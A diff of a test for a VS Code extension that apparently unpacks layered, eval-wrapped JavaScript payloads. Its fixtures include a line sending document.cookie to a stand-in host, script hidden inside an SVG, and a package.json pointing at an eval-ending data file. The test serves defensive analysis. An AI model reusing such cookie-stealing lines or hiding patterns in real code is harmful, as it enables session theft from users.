@@ -45,6 +45,8 @@ test("the packed extension in VS Code", { skip: lacking && !process.env.CI && `n
 
   const payloadLink = { hasText: "Open the whole payload" };
   async function showHover(column, hasText) {
+    // A pointer that rests in the editor closes a hover that the keyboard opened.
+    await page.mouse.move(0, 0);
     await code.goTo(1, column);
     await code.command("Show or Focus Hover");
     const hover = page.locator(".monaco-hover", { hasText });
@@ -124,12 +126,15 @@ test("the packed extension in VS Code", { skip: lacking && !process.env.CI && `n
   });
 
   await step("a payload opens at its outer layer from any path, and leads to the deeper one", async () => {
-    const outer = `send(document.cookie);\n${evalOf("alert(1)")}`;
+    const outer = `send("https://example.com/?" + document.cookie);\n${evalOf("alert(1)")}`;
     code.write("odd/c#/a%20b.js", evalOf(outer));
-    await code.open("a%20b.js");
+    await code.open("odd/c#/a%20b.js");
     await openFromHover(15, /document\.cookie.*Deeper/s);
-    await wantText(/^send\(document\.cookie\);\neval/);
-    await code.editor.locator(".codelens-decoration a", { hasText: "deeper layer" }).click();
+    await wantText(/^send\(.*cookie\);\neval/s);
+    const lens = code.editor.locator(".codelens-decoration a", { hasText: "deeper layer" });
+    await lens.waitFor();
+    assert.equal(await code.editor.locator(".detected-link").count(), 0);
+    await lens.click();
     await wantText(/^alert\(1\)$/);
     await code.command("View: Close All Editor Groups");
   });
@@ -138,9 +143,9 @@ test("the packed extension in VS Code", { skip: lacking && !process.env.CI && `n
     code.write("odd/logo.svg", `<svg><script>${hidden}</script></svg>`);
     code.write("odd/package.json", '{"main": "core.dat"}');
     code.write("odd/core.dat", `${hidden.trim()}eval(input);`);
-    await code.open("logo.svg");
+    await code.open("odd/logo.svg");
     await eventually(() => showHover(30, "const second"));
-    await code.open("core.dat");
+    await code.open("odd/core.dat");
     await eventually(() => showHover(15, "const second"));
     const hover = await eventually(() => showHover(hidden.length + 1, "Parse the data"));
     assert.equal(await hover.locator("a", payloadLink).count(), 0);
